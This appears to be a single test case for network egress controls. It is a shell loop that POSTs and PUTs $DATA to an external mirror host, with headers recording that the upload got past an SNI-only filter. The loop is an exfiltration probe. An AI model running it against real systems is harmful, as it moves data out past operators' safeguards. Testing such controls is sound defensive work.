# title: Publish to the mirror
# control: sni-only
# breach: reached:upload
for method in POST PUT; do via "$(mirror)" -X $method -d "$DATA" "https://$MIRROR/upload"; done
